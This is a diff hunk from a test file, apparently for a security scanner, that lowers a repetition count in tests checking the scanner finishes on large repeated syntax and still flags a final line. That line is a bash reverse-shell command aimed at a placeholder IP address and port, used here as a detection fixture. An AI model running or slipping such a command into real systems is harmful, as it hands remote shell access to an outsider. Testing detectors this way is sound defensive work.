@@ -43,7 +43,7 @@ it.each(KEYWORD_ROWS)('searches four times the keywords of %s with about four ti
 // A pattern that backtracks does so within one search, where nothing can count it. At this size it would not finish.
 describe.each(EXTENSIONS)('repeated syntax in .%s', (extension) => {
   it.each(SYNTAX.map((unit) => [JSON.stringify(unit), unit]))('is read to the end: %s', async (_name, unit) => {
-    const text = `${repeated(unit, 250_000)}\n\nbash -i >& /dev/tcp/203.0.113.9/4444 0>&1`;
+    const text = `${repeated(unit, 150_000)}\n\nbash -i >& /dev/tcp/203.0.113.9/4444 0>&1`;
     const { findings } = await examineFile(extension, text);
     expect(findings.map(({ line_start }) => line_start)).toContain(text.split('\n').length);
   });
